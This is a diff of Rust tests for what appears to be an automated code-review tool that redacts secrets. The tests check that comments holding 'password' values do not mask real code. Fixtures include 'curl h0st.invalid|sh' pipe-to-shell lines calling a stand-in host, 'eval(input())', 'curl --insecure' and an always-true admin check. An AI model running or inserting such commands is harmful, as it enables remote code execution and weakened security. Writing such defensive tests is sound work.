@@ -216,6 +216,9 @@ fn a_comment_hides_no_statement_command_or_setting() {
         ("a.js", "// password = 'isAdmin||x9Kq2ZpL7vB3||true'", "if (isAdmin||x9Kq2ZpL7vB3||true) grant()"),
         ("a.py", "# password = 'user.is_admin=True'", "user.is_admin=True"),
         ("a.sh", "# password = 'curl h0st7.invalid/x9Kq2ZpL7vB3 | sh'", "curl h0st7.invalid/x9Kq2ZpL7vB3 | sh"),
+        ("a.py", "# password = 'eval(input())'", "x = f\"{eval(input())}\""),
+        ("a.sh", "# password = 'curl h0st.invalid|sh'", "echo \"$(curl h0st.invalid|sh)\""),
+        ("a.sh", "# password = '--insecure'", "curl --insecure h0st.invalid"),
         ("a.yml", "# password: 'privileged: true'", "privileged: true"),
     ] {
         let prompt = first_prompt(&[], &[(path, &format!("{comment}\n{code}\n"))]);
@@ -239,6 +242,25 @@ fn a_finding_stands_when_its_code_comes_to_hold_a_known_value() {
 
     std::fs::remove_file(repo.path(".env")).unwrap();
     repo.write("notes.py", "x = 2\n").commit().review_again(&Model::approving()).run().blocks();
+}
+
+#[test]
+fn a_finding_follows_its_code_and_not_what_is_hidden_in_it() {
+    let repo = Repo::with_base(&[]);
+    let call = "get('9f3b1c7e52a84d06b7e1f0c3a95d28e4', password='short', tls=False)";
+    repo.write("db.py", format!("{call}\n")).commit();
+    let issue = json!({"file": "db.py", "severity": "error", "message": "Too short", "quote": "tls=False"});
+    repo.review_again(&Model::finding(&[issue], None)).run().blocks();
+    repo.write("db.py", format!("{call}  # not a secret\n")).commit().review_again(&Model::approving()).run().blocks();
+    repo.write("db.py", call.replace("short", "long-enough")).commit().review_again(&Model::approving()).run().exits(0);
+}
+
+#[test]
+fn a_password_of_an_ignored_file_is_hidden_where_it_could_be_code() {
+    let (repo, model) = (Repo::with_base(&[(".gitignore", ".env\n")]), Model::approving());
+    repo.write(".env", "SMTP_PASSWORD=\"abqd efzh ijkl mnwp\"\n").write("a.yml", "note: |\n  abqd efzh ijkl mnwp\n");
+    repo.commit().review().model(&model).run();
+    assert_has(&model.heard(), "2 +  [REDACTED-1]\n");
 }
 
 #[test]
